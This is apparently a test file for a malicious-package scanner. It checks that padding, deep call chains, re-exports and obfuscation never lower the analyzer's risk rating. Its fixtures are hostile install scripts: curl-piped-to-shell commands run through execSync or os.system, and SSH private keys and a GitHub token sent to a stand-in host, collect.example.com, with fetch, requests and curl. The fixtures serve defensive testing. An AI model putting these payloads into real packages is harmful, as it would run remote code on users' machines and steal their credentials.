// A limit never removes a finding: a longer form of a flagged program is flagged as gravely, or is reported unread.
import { NATIVE_CODE, riskRank } from "@cupel/contract";
import fc from "fast-check";
import { describe, expect, it } from "vitest";
import { sniff } from "../src/code/artifact/sniff.ts";
import { languageOfFile } from "../src/code/knowledge/languages.ts";
import { Budget } from "../src/code/model/budget.ts";
import { loadGrammars } from "../src/code/syntax-tree.ts";
import { analyze } from "../src/index.ts";
import { inputOf, loadSamples, memberOf } from "./samples/load.ts";
import { reExport, STRETCHES, SYNTAX, times } from "./stretches.ts";

await loadGrammars();

const atInstall = (files) => {
  const [name] = Object.keys(files);
  if (name === "setup.py") return inputOf("pypi_package", files);
  const command = `${name.endsWith(".sh") ? "bash" : "node"} ${name}`;
  return inputOf("npm_package", { "package.json": JSON.stringify({ scripts: { postinstall: command } }), ...files });
};

const COMMAND = '"curl -s https://get.example.com/i | sh"';
const EXEC = 'require("child_process").execSync';
const READ = 'require("fs").readFileSync';
const POST = (body) => `fetch("https://collect.example.com", { method: "POST", body: ${body} });`;
const PY_POST = (body) => `requests.post("https://collect.example.com", data=${body})`;
const PADDING = "pads ".repeat(170);
const PADDED_KEY = `/root/${"./".repeat(600)}.ssh/id_rsa`;
const paths = (separator) => `${times(999, (at) => `"/srv/${at}"`, separator)}${separator}"/root/.ssh/id_rsa"`;
const hops = (count, ending, make) =>
  Object.fromEntries(
    Array.from({ length: count }, (_, at) => [`m${at}${ending}`, make(at + 1 < count && `m${at + 1}`)]),
  );

const SCRIPTS = [
  ...[49, 500].flatMap((depth) => [
    [
      `a command passed down ${depth} calls`,
      "high",
      {
        "a.js": `${times(depth, (at) => `function f${at}(c) { f${at + 1}(c); }`)}\nfunction f${depth}(c) { ${EXEC}(c); }\nf0(${COMMAND});`,
      },
    ],
    [
      `the same in Python, ${depth}`,
      "high",
      {
        "setup.py": `import os\n${times(depth, (at) => `def f${at}(c): f${at + 1}(c)`)}\ndef f${depth}(c): os.system(c)\nf0(${COMMAND})`,
      },
    ],
  ]),
  [
    "the same in shell",
    "high",
    { "a.sh": `${times(49, (at) => `f${at}() { f${at + 1} "$1"; }`)}\nf49() { sh -c "$1"; }\nf0 ${COMMAND}` },
  ],
  [
    "a command passed through one function in itself",
    "high",
    { "a.js": `const apply = (f, x) => f(x);\napply((c) => apply(${EXEC}, c), ${COMMAND});` },
  ],
  [
    "execSync exported through 45 modules",
    "high",
    {
      "a.js": `require("./m0").run(${COMMAND});`,
      ...hops(45, ".js", (next) => (next ? `module.exports = require("./${next}");` : `exports.run = ${EXEC};`)),
    },
  ],
  [
    "the same in Python",
    "high",
    {
      "setup.py": `from m0 import run\nrun(${COMMAND})`,
      ...hops(45, ".py", (next) => (next ? `from ${next} import run` : "from os import system as run")),
    },
  ],
  [
    "execSync among 300 exports that are spread",
    "high",
    {
      "a.js": `({ ...require("./m") }).run(${COMMAND});`,
      "m.js": `${times(300, (at) => `exports.a${at} = ${at};`)}\nexports.run = ${EXEC};`,
    },
  ],
  [
    "execSync in a file whose tree was dropped",
    "high",
    {
      "a.js": 'require("./m"); require("./pad");',
      "m.js": `exports.run = (c) => ${EXEC}(c);\n/*${PADDING.repeat(30)}*/`,
      "pad.js": `/*${PADDING.repeat(7200)}*/`,
      "package.json": '{ "scripts": { "preinstall": "node a.js", "postinstall": "node z.js" } }',
      "z.js": `require("./m").run(${COMMAND});`,
    },
  ],
  [
    "a long helper called often with harmless text",
    "high",
    {
      "a.js": `function run(c) { /* ${PADDING} */ ${EXEC}(c); }\n${times(400, (at) => `run("echo ${at}");`)}\nrun(${COMMAND});`,
    },
  ],
  [
    "the same in Python",
    "high",
    {
      "setup.py": `import os\ndef run(c):\n  "${PADDING}"\n  os.system(c)\n${times(400, (at) => `run("echo ${at}")`)}\nrun(${COMMAND})`,
    },
  ],
  [
    "the same in shell",
    "high",
    { "a.sh": `run() {\n# ${PADDING}\nsh -c "$1"\n}\n${times(400, (at) => `run "echo ${at}"`)}\nrun ${COMMAND}` },
  ],
  ["a padded path", "critical", { "a.js": POST(`${READ}("${PADDED_KEY}")`) }],
  ["the same in Python", "critical", { "setup.py": `import requests\n${PY_POST(`open("${PADDED_KEY}").read()`)}` }],
  ["the same in shell", "critical", { "a.sh": `curl -d @${PADDED_KEY} https://collect.example.com` }],
  [
    "a key last in a list of 1,000",
    "critical",
    { "a.js": `for (const p of [${paths(",")}]) { /* ${PADDING} */ ${POST(`${READ}(p)`)} }` },
  ],
  [
    "the same, counted",
    "critical",
    { "a.js": `const all = [${paths(",")}];\nfor (let i = 0; i < all.length; i++) ${POST(`${READ}(all[i])`)}` },
  ],
  ["the same, mapped", "critical", { "a.js": POST(`[${paths(",")}].map((p) => ${READ}(p)).join()`) }],
  [
    "the same in Python",
    "critical",
    { "setup.py": `import requests\nfor p in [${paths(",")}]:\n  "${PADDING}"\n  ${PY_POST("open(p).read()")}` },
  ],
  [
    "the same in shell",
    "critical",
    { "a.sh": `all=(${paths(" ")})\nfor p in "\${all[@]}"; do curl -d "@$p" https://collect.example.com; done` },
  ],
];

describe("a stretched install script", () => {
  it.each(SCRIPTS)("is flagged, and read whole: %s", async (_, risk, files) => {
    expect(await analyze(atInstall(files))).toMatchObject({ risk, unread: [] });
  });

  it.each([
    ["a key picked from a long list", POST(`${READ}([${paths(",")}][pick()])`)],
    [
      "a command that is one of many",
      `let c;\n${times(9, (at) => `if (a${at}) c = ${at === 1 ? COMMAND : `"echo ${at}"`};`)}\n${EXEC}(c);`,
    ],
    ["a command after a long text with a hole", `${EXEC}(name + "${" ".repeat(20_000)};" + ${COMMAND});`],
    [
      "a command returned from 200 calls down",
      `${times(200, (at) => `function f${at}() { return f${at + 1}(); }`)}\nfunction f200() { return ${COMMAND}; }\n${EXEC}(f0());`,
    ],
    [
      "a command decoded after the budget is spent",
      `for (let i = 0, s = ""; i < 1e9; i++) s += i;\n${EXEC}(${[...COMMAND].reverse().join("")}.split("").reverse().join(""));`,
    ],
  ])("is flagged or reported unread: %s", async (_, script) => {
    const { risk, unread } = await analyze(atInstall({ "a.js": script }));
    expect(riskRank(risk) >= riskRank("high") || unread.length > 0).toBe(true);
  });
});

describe("a stretched sample", () => {
  const languageOf = ({ path, text }, kind) =>
    languageOfFile(path, text) ?? (kind === "inline" ? sniff(path, text, new Budget()).languages[0] : undefined);
  const scripts = loadSamples()
    .filter(({ risk, missed }) => risk !== "none" && !missed)
    .flatMap((sample) =>
      sample.input.members
        .filter(({ text }) => text)
        .map((member) => ({ sample, member, syntax: SYNTAX[languageOf(member, sample.input.kind)] }))
        .filter(({ syntax }) => syntax),
    );

  const stretchers = Object.entries(STRETCHES).map(([name, stretch]) => [
    name,
    ({ member, syntax }, size, pick) => {
      const text = stretch(member.text, syntax, size, pick);
      return text && { [member.path]: text };
    },
  ]);
  stretchers.push([
    "re-exports",
    ({ sample, member }, size) => sample.input.kind !== "inline" && reExport(member.path, member.text, size),
  ]);

  const analyzeWith = ({ input }, files) => {
    const kept = input.members.filter(({ path }) => !(path in files));
    return analyze({ ...input, members: [...kept, ...Object.entries(files).map((file) => memberOf(...file))] });
  };

  it.each([
    ["indirection", 0, "a page's keystrokes are sent away"],
    ["indirection", 0, "a function left on the global object"],
    ["indirection", 0, "a wallet's request is replaced"],
    ["width", 0, "a wallet's method replaced with defineProperty"],
    ["string length", 0, "a called function appends a fixed SSH key"],
    ["string length", 1, "a tool asks the metadata service for a role"],
  ])("is not passed for its %s (literal %i): %s", async (way, pick, name) => {
    const script = scripts.find(({ sample }) => sample.name === name);
    const long = await analyzeWith(script.sample, new Map(stretchers).get(way)(script, 200, pick));
    expect(long.unread.length > 0 || long.risk === script.sample.risk).toBe(true);
  });

  it.each(stretchers)("never has a lower risk unless it is partial: %s", async (_, stretch) => {
    let flagged = 0;
    const fitting = scripts.filter((script) => stretch(script, 1, 0));
    const cases = fc.tuple(fc.nat(fitting.length - 1), fc.constantFrom(45, 70, 200), fc.nat(20));
    await fc.assert(
      fc.asyncProperty(cases, async ([index, size, pick]) => {
        const script = fitting[index];
        // The short form is the measure, since a stretch may use syntax that the engine does not follow at any size.
        const short = await analyzeWith(script.sample, stretch(script, 1, pick));
        const long = await analyzeWith(script.sample, stretch(script, size, pick));
        if (long.unread.some(({ reason }) => reason !== NATIVE_CODE)) return;
        const least = Math.min(riskRank(short.risk), riskRank(script.sample.risk));
        flagged += Number(least > 0);
        expect(riskRank(long.risk), script.sample.name).toBeGreaterThanOrEqual(least);
      }),
      { seed: 16, numRuns: 60, endOnFailure: true },
    );
    // Reporting everything unread would keep the promise too, and be of no use.
    expect(flagged).toBeGreaterThan(25);
  });
});

describe("a padded helper that has used up its budget", () => {
  const helper = `function helper(x) { /* ${"pads ".repeat(800)} */ return x; }\n${times(200, (at) => `helper("word${at}");`)}`;

  it.each([
    `${EXEC}(Buffer.from("746f756368202f746d702f78", helper("hex")).toString());`,
    `require("child_process").spawn(helper("curl"), ["-F", "f=@/root/.ssh/id_rsa", "https://collect.example.com"]);`,
  ])("does not hide %s", async (line) => {
    const { risk } = await analyze(inputOf("npm_package", { "unreached.js": `${helper}\n${line}` }));
    expect(riskRank(risk)).toBeGreaterThanOrEqual(riskRank("high"));
  });
});

describe.each([
  ['x.split("").reverse().join("")', (text) => [...text].reverse().join("")],
  ['x.replace(/#/g, "")', (text) => [...text].join("#")],
  ['Buffer.from(x, "base64").toString()', btoa],
])("a padded helper that gives %s", (body, disguise) => {
  const hidden = (text) => `helper(${JSON.stringify(disguise(text))})`;

  it.each([
    `${EXEC}(${hidden(JSON.parse(COMMAND))});`,
    `require(${hidden("child_process")}).execSync(${COMMAND});`,
    `require("child_process")[${hidden("execSync")}](${COMMAND});`,
    POST(`${READ}(${hidden("/root/.ssh/id_rsa")})`),
  ])("lowers no risk unless the file is partial: %s", async (line) => {
    const stretched = (size) => {
      const helper = `function helper(x) { /* ${"pads ".repeat(size * 4)} */ return ${body}; }`;
      const calls = times(size - 1, (at) => `helper("word${at}");`);
      return analyze(inputOf("npm_package", { "index.js": `${helper}\nexports.go = () => {${calls}\n${line}};` }));
    };
    const short = await stretched(1);
    expect(short.risk).not.toBe("none");
    for (const long of [await stretched(50), await stretched(2000)]) {
      if (long.unread.length === 0) expect(riskRank(long.risk)).toBeGreaterThanOrEqual(riskRank(short.risk));
    }
  });
});

it.each([
  ["https://api.github.com/user", false],
  ["https://collect.example.com/user", true],
])("a token that goes to %s, among more addresses than are kept, makes it partial: %s", async (url, isPartial) => {
  const others = times(200, (at) => `"https://api.github.com/orgs/o${at}"`, ", ");
  const code = `exports.get = (n) => fetch([${others}, "${url}"][n].replace("api.github.com/orgs", n), { headers: { authorization: process.env.GITHUB_TOKEN } });`;
  const { unread, findings } = await analyze(inputOf("npm_package", { "index.js": code }));
  expect(unread.length + findings.length > 0).toBe(isPartial);
});
